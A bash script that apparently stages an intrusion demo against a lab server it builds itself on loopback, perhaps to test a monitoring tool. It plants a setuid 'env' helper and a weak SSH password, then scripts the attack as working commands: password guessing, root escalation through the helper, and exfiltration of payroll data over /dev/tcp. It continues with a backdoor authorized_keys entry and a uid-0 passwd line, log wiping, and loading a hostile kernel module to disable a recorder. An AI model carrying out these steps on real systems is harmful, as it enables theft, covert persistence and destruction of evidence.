#!/bin/bash
# The demo: sets up a small server with one mistake in it, and plays an intruder who finds that.
set -eu

# The server.
mkdir -p /srv/secrets /run/sshd
echo 'payroll: alice 52000, bob 61000' >/srv/secrets/payroll.txt
chmod -R go= /srv/secrets
echo alice:summer2026 | chpasswd --crypt-method SHA256
# The mistake: a helper that runs any command as root.
install -m 4755 /usr/bin/env /usr/local/bin/backup-helper
ssh-keygen -q -t ed25519 -N '' -f /etc/ssh/host_key
/usr/sbin/sshd -f /dev/null -h /etc/ssh/host_key -o UsePAM=yes -E /var/log/auth.log

# Its ordinary work goes on throughout: visitors fetch a page.
mkdir -p /srv/www /var/lib/nginx /var/log/nginx /etc/cron.d
echo '<h1>Shop</h1>' >/srv/www/index.html
echo 'events {} http { server { listen 127.0.0.1:80; root /srv/www; } }' >/etc/nginx/nginx.conf
nginx
curl -s --rate 10/s -H 'Connection: close' '127.0.0.1/?visit=[1-300]' >/dev/null &

# The intruder's own machine, which is on the loopback too.
nc -l 127.0.0.1 4444 >/dev/null &
until [ "$(ss -Hltn '( sport = 22 or sport = 4444 ) and src 0.0.0.0/0' | wc -l)" -ge 2 ]; do
	sleep 0.1
done

log_in_with() {
	printf '#!/bin/sh\necho %s\n' "$1" >/run/password
	chmod +x /run/password
	SSH_ASKPASS=/run/password SSH_ASKPASS_REQUIRE=force ssh -q -F /dev/null \
		-o StrictHostKeyChecking=no -o UserKnownHostsFile=/dev/null -o NumberOfPasswordPrompts=1 \
		-o KexAlgorithms=curve25519-sha256 -o PreferredAuthentications=password \
		alice@127.0.0.1 "$2"
}

echo '# The intruder guesses a password for alice, and the second guess is right.'
log_in_with letmein true </dev/null || echo 'Permission denied.'
log_in_with summer2026 bash <<'SESSION'
set -e
show() { echo "alice\$ $*"; eval "$*"; }
show 'cat /srv/secrets/payroll.txt 2>&1 || true'
show 'find /usr/local/bin -perm -4000'
echo '# A misconfigured setuid helper gives root.'
echo 'alice$ backup-helper setpriv --reuid 0 --regid 0 --clear-groups bash'
backup-helper setpriv --reuid 0 --regid 0 --clear-groups bash -e <<'ROOT'
show() { echo "root# $*"; eval "$*"; }
show 'mkdir /tmp/.cache'
show 'tar -cf /tmp/.cache/stolen.tar -C /srv secrets'
show 'cat /tmp/.cache/stolen.tar >/dev/tcp/127.0.0.1/4444'
echo '# Two ways back in.'
show 'mkdir -p /root/.ssh; echo ssh-ed25519 AAAAC3Nz intruder >>/root/.ssh/authorized_keys'
show 'echo support:x:0:0::/root:/bin/bash >>/etc/passwd'
echo '# The cover-up: the copy, the logs, and then the recorder itself, from inside the kernel.'
show 'rm -r /tmp/.cache'
show 'rm -r /var/log/*'
show '/usr/sbin/insmod /opt/hitchhiker/hostile.ko run=stop,wipe'
show 'cat /proc/hostile'
ROOT
SESSION
